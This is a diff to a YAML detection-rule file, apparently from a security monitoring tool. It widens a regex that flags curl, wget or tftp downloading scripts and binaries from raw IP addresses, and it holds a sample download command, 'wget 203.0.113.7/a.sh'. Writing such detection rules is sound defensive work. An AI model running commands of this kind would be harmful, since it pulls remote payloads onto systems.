@@ -54,7 +54,7 @@ indicators:
     grade: strong
     example: wget 203.0.113.7/a.sh
     when:
-      - {command: '\b(curl|wget|tftp)\b.*[ /]\d+\.\d+\.\d+\.\d+(:\d+)?/\S*\.(sh|py|pl|elf|so|bin|ps1|bat|dll|x86\w*|arm\w*|mips\w*)($|[ ;|&)])', unless_command: '\b(10|127|192\.168|172\.(1[6-9]|2\d|3[01])|169\.254|168\.63\.129|0\.0)(\.\d+){1,3}\b'}
+      - {command: '\b(curl|wget|tftp)\b.*[ /]\d+\.\d+\.\d+\.\d+(:\d+)?/\S*\.(sh|py|pl|elf|so|bin|exe|hta|vbs|ps1|bat|dll|x86\w*|arm\w*|mips\w*)($|[ ;|&)])', unless_command: '\b(10|127|192\.168|172\.(1[6-9]|2\d|3[01])|169\.254|168\.63\.129|0\.0)(\.\d+){1,3}\b'}
   - name: transfer_tool
     says: fetched a URL with a transfer tool
     attack: T1105
